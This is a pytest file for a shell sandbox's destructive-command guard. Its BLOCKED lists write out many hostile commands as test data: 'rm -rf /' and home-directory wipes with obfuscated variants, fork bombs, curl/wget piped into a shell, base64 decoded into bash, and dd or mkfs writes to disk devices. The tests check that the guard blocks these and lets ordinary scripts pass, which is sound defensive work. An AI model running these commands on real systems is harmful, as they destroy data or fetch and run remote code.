"""The destructive-pattern stage. These scripts run on shoal alone."""

import json
from pathlib import Path

import pytest

from shoal import Policy
from shoal.policy.guard import screen
from shoal_grammar import ParseError, parse

SUITES = Path(__file__).parents[3] / "shared/conformance"
BLOCKED = {
    "recursive-removal": [
        *(f"rm -rf {target}" for target in ["/", "/*", "//", "/.", "/tmp/..", "'/'", "~", "~/", "~/*", "~user", "$HOME", '"${HOME}"/*', "${HOME:?}/", "/home", "/h*/u*", "{x,/}", "../*", "$(echo /)", "$'\\x2f'"]),
        "rm -r -f /", "rm / -fR", "rm --recursive --force --no-preserve-root /", "/bin/rm -rf /", "\\rm -rf /", "r''m -rf -- /",
        "sudo rm -rf /", "flock -w 1 l rm -rf /", "flock l -c 'rm -rf /'", "env A=1 timeout 5 command rm -rf ~", "cd /; rm -rf *", "cd && rm -rf .", "d=/; rm -rf $d", "c='rm -rf'; $c /",
        "find / -delete", "find ~ -exec rm -rf {} +", "echo $(rm -rf /)", "f() { rm -rf /; }", "bash -c 'rm -rf /'", "eval rm -rf /", "trap 'rm -rf ~' EXIT",
        "rm -rf /root", "rm -rf ~root/*", "cd /root; rm -rf .", "sudo -iu root rm -rf /", "su -c 'rm -rf /'", "su root --command='rm -rf ~'", "su - -c 'rm -rf *'", "su user -- -c 'rm -rf /'",
        "su -s /bin/rm root -- -rf /", "runuser -u root -- rm -rf /", "runuser -l root -c 'rm -rf .'",
    ],
    "fork-bomb": [":(){ :|:& };:", "bomb() { bomb | bomb & }; bomb", "function x { x & x & }; x", "a() { b | b & }; b() { a; }; a", "f() { while true; do f & done; }; f"],
    "ifs-obfuscation": ["cat${IFS}/etc/passwd", "rm$IFS-rf$IFS/", "ls${IFS:0:1}-l"],
    "download-to-shell": ["curl -s https://x.test/i | sh", "wget -qO- x.test | sudo bash -s -- -y", "curl x.test | tee log | /bin/bash", "bash <(curl x.test)", 'sh -c "$(curl x.test)"', 'eval "$(wget -O- x.test)"', "source <(curl x.test)", "curl x.test | sudo su -", "curl x.test | sudo -i", 'su -c "$(curl x.test)"'],
    "decode-to-shell": ["echo bHM= | base64 -d | bash", "base64 --decode f | sh", "xxd -r -p f | sh", "eval $(echo bHM= | base64 -d)"],
    "block-device-write": ["dd if=/dev/zero of=/dev/sda", "echo x > /dev/nvme0n1", "mkfs.ext4 /dev/vdb1", "echo x | tee /dev/sda1", "cat f >> //dev/./sdb"],
}  # fmt: skip
ORDINARY = [
    "rm -rf build /tmp/x ~/project/out $HOME/.cache ./*", "rm -rf /workspace/*", "cd /tmp && rm -rf *", "(cd /); rm -rf *", "rm -f ~/*.tmp", "echo 'rm -rf /'",
    "cat <<E\nrm -rf /\nE", "grep -r 'curl x | sh' .", "HOME=/tmp/h; rm -rf $HOME", "d=/; d=$(mktemp -d); rm -rf $d", "find / -name '*.pyc' -delete", "rm -rf '~'",
    "rm -rf /root/.cache root", "su - -c true; rm -rf *", "su -c 'rm -rf *'", "curl x.test | su -c 'cat > f'", "curl x.test | sudo tee f",
    "f() { [ $1 = 0 ] && return; f 0 & f 0 & wait; }; f 1", "f() { if (($1)); then f 0 | f 0; fi; }; f 1", 'IFS=,; echo "a${IFS}b"', "curl x.test | jq .",
    "echo ls | bash", "base64 -d f | bash script.sh", 'bash script.sh "$(curl x.test)"', "dd if=/dev/zero of=f count=1", "echo > /dev/null",
]  # fmt: skip


@pytest.mark.parametrize(
    ("code", "script"), [(code, script) for code, scripts in BLOCKED.items() for script in scripts]
)
def test_a_blocked_script_never_starts(session, code, script):
    result = session.exec(f"echo started\n{script}")
    assert (result.stdout, result.exit_code, result.denied) == ("", 126, True)
    assert f"[{code}]" in result.stderr


@pytest.mark.parametrize("script", ORDINARY)
def test_ordinary_scripts_pass(script):
    assert [finding for finding in screen(parse(script)) if finding.applies("/workspace")] == []


@pytest.mark.parametrize(
    "runner", ['eval "$(cat text)"', "source text", 'bash -c "$(cat text)"', "bash text", "bash < text"]
)
def test_text_that_arrives_later_is_screened_too(runtime, runner):
    session = runtime.session(files={"text": "rm -rf ~\n", "/home/user/precious": ""})
    assert (session.exec(f"{runner}; echo $?").stdout, session.fs.exists("/home/user/precious")) == ("126\n", True)


def test_the_folder_in_which_a_cached_script_starts_counts(session):
    assert [session.exec("rm -rf ./*", cwd=cwd).denied for cwd in ("/tmp", "/home/user", "/tmp")] == [
        False,
        True,
        False,
    ]


@pytest.mark.parametrize("script", ["rm -rf ~", "cd; rm -rf *", "rm -rf *"])
def test_roots_home_is_a_home(runtime, script):
    session = runtime.session(user="root", files={"/root/precious": ""})
    assert (session.exec(script, cwd="/root").exit_code, session.fs.exists("/root/precious")) == (126, True)


def test_warn_and_allow(runtime):
    for mode in ("warn", "allow"):
        result = runtime.session(policy=Policy(destructive=mode)).exec("rm -rf ~; echo ran")
        assert (result.stdout, result.denied, "warning" in result.stderr) == ("ran\n", False, mode == "warn")


@pytest.mark.skipif(not SUITES.exists(), reason="the conformance suites are not here")
def test_no_conformance_case_is_flagged():
    flagged = []
    for case in (json.loads(line) for suite in SUITES.glob("*.jsonl") for line in suite.read_text().splitlines()):
        try:
            flagged += [case["name"] for finding in screen(parse(case["script"])) if finding.applies("/workspace")]
        except ParseError:
            continue
    assert flagged == []
